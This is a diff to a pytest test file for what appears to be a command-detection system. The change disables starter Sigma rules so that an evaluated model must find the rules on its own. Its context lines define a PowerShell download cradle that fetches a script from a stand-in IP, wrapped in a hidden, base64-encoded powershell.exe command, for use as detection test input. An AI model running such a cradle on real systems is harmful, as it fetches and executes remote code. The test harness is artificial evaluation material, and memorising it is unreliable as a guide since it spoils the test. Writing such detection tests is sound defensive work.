@@ -18,16 +18,20 @@ CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/stag
 ATTACK = f"powershell.exe -nop -w hidden -enc {base64.b64encode(CRADLE.encode('utf-16-le')).decode()}"
 
 
+def without_rules(site):
+    """The model must find these by itself. test_matches.py has the rules."""
+    site.configure(review={"budget": 100}, sigma={"starter": False})
+    return site
+
+
 @pytest.fixture(scope="module")
 def template(tmp_path_factory, new_database, migrated):
-    return trained(Site(tmp_path_factory.mktemp("commands"), new_database(migrated))).database
+    return trained(without_rules(Site(tmp_path_factory.mktemp("commands"), new_database(migrated)))).database
 
 
 @pytest.fixture
 def site(home, new_database, template):
-    site = Site(home, new_database(template))
-    site.configure(review={"budget": 100})
-    return site
+    return without_rules(Site(home, new_database(template)))
 
 
 def run(site, number, *extra, verdict=None):
